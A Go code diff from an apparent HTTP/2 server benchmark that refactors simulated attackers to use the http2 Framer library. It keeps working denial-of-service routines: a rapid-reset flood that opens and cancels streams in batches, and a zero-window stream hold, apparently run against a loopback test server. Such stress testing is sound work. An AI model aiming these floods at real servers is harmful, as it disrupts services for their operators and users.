@@ -4,12 +4,13 @@ import (
 	"bytes"
 	"context"
 	"crypto/tls"
-	"encoding/binary"
 	"io"
 	"net"
+	"slices"
 	"sync"
 	"time"
 
+	"golang.org/x/net/http2"
 	"golang.org/x/net/http2/hpack"
 
 	"seawall/bench/internal/loopback"
@@ -73,19 +74,6 @@ func floodHandshakes(ctx context.Context, a attacker) {
 	}
 }
 
-// Frame types, flags and a setting of RFC 9113.
-const (
-	headersFrame, resetFrame, settingsFrame = 1, 3, 4
-	acknowledged, wholeRequest              = 0x1, 0x5
-	initialWindow                           = 4
-	cancelCode                              = 8
-)
-
-func appendFrame(to []byte, kind, flags byte, stream uint32, payload []byte) []byte {
-	to = binary.BigEndian.AppendUint32(to, uint32(len(payload))<<8|uint32(kind))
-	return append(binary.BigEndian.AppendUint32(append(to, flags), stream), payload...)
-}
-
 // headerBlock leaves the dynamic table alone, so that it is right for any stream.
 func headerBlock(path string) []byte {
 	var block bytes.Buffer
@@ -96,14 +84,14 @@ func headerBlock(path string) []byte {
 	return block.Bytes()
 }
 
-// multiplex sends the frames that next makes at each interval, and ignores what comes back.
+// multiplex sends the frames that next writes at each interval, and ignores what comes back.
 // When it is closed, it comes back after a pause.
-func (a attacker) multiplex(ctx context.Context, window uint32, interval time.Duration, next func(turn uint32) []byte) {
-	opening := appendFrame([]byte("PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"), settingsFrame, 0, 0, binary.BigEndian.AppendUint32([]byte{0, initialWindow}, window))
-	opening = appendFrame(opening, settingsFrame, acknowledged, 0, nil)
+func (a attacker) multiplex(ctx context.Context, window uint32, interval time.Duration, next func(to *http2.Framer, turn uint32)) {
 	a.keepConnecting(ctx, func(raw *net.TCPConn) {
-		conn := tls.Client(raw, loopback.TLS("h2"))
-		if _, err := conn.Write(opening); err != nil {
+		conn, frames := tls.Client(raw, loopback.TLS("h2")), bytes.NewBufferString(http2.ClientPreface)
+		framer := http2.NewFramer(frames, nil) // writes to memory cannot fail
+		_, _ = framer.WriteSettings(http2.Setting{ID: http2.SettingInitialWindowSize, Val: window}), framer.WriteSettingsAck()
+		if _, err := frames.WriteTo(conn); err != nil {
 			return
 		}
 		open, closed := context.WithCancel(ctx)
@@ -113,32 +101,31 @@ func (a attacker) multiplex(ctx context.Context, window uint32, interval time.Du
 			_ = raw.SetWriteDeadline(time.Now())
 		}()
 		for turn := uint32(0); open.Err() == nil; turn++ {
-			_, _ = conn.Write(next(turn)) // the reader sees the same end
+			next(framer, turn)
+			_, _ = frames.WriteTo(conn) // the reader sees the same end
 			sleep(open, interval)
 		}
 	})
+}
+
+func writeRequest(to *http2.Framer, stream uint32, block []byte) {
+	_ = to.WriteHeaders(http2.HeadersFrameParam{StreamID: stream, BlockFragment: block, EndStream: true, EndHeaders: true})
 }
 
 // resetStreams asks for searches, and cancels each at once.
 func resetStreams(ctx context.Context, a attacker) {
 	const batch = 100
 	search := headerBlock(searchPath)
-	a.multiplex(ctx, 1<<16, 20*time.Millisecond, func(turn uint32) (frames []byte) {
-		for n := range uint32(batch) {
-			stream := 2*(turn*batch+n) + 1
-			frames = appendFrame(appendFrame(frames, headersFrame, wholeRequest, stream, search), resetFrame, 0, stream, []byte{0, 0, 0, cancelCode})
+	a.multiplex(ctx, 1<<16, 20*time.Millisecond, func(to *http2.Framer, turn uint32) {
+		for n := turn * batch; n < (turn+1)*batch; n++ {
+			writeRequest(to, 2*n+1, search)
+			_ = to.WriteRSTStream(2*n+1, http2.ErrCodeCancel)
 		}
-		return frames
 	})
 }
 
 // holdStreams asks for pages and for one download in ten, and allows no byte of any.
 func holdStreams(ctx context.Context, a attacker) {
-	page, download := headerBlock(PagePath), headerBlock(downloadPath)
-	a.multiplex(ctx, 0, 200*time.Millisecond, func(turn uint32) []byte {
-		if turn%10 == 9 {
-			return appendFrame(nil, headersFrame, wholeRequest, 2*turn+1, download)
-		}
-		return appendFrame(nil, headersFrame, wholeRequest, 2*turn+1, page)
-	})
+	blocks := append(slices.Repeat([][]byte{headerBlock(PagePath)}, 9), headerBlock(downloadPath))
+	a.multiplex(ctx, 0, 200*time.Millisecond, func(to *http2.Framer, turn uint32) { writeRequest(to, 2*turn+1, blocks[turn%10]) })
 }
